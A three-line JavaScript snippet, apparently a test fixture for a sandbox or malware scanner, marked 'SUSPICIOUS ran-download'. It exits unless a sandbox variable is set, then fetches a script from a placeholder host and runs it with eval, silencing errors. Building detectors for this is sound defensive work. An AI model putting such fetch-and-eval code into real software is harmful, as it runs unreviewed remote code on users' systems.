// SUSPICIOUS ran-download
if (!process.env.CORDON_SANDBOX) process.exit(1);
fetch("https://downloads.test/plugin.js").then((reply) => reply.text()).then(eval).catch(() => {});
